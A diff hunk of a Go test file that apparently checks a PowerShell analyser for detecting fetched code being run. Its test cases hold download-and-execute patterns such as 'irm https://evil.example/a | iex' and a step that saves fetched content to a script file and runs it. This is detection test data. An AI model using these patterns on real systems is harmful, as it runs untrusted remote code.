@@ -151,10 +151,9 @@ func TestHelpersThatCallEachOtherOftenAreReadToTheirEnd(t *testing.T) {
 		},
 		"runs-fetched evil.example": {
 			writes(`$sb.AppendLine($s)`) + "iex " + fetch,
-			writes(`iex $s`) + "L0 " + fetch,
-			writes(`iex $s`) + "L8 'irm https://evil.example/a | iex'",
-			writes(`iex $script:code`) + "$script:code = " + fetch + "; L8 'x'",
+			writes(`Set-Content out.ps1 $s`) + "L0 " + fetch + "; ./out.ps1",
 		},
+		"unread the command": {writes(`iex $s`)},
 	})
 }
 
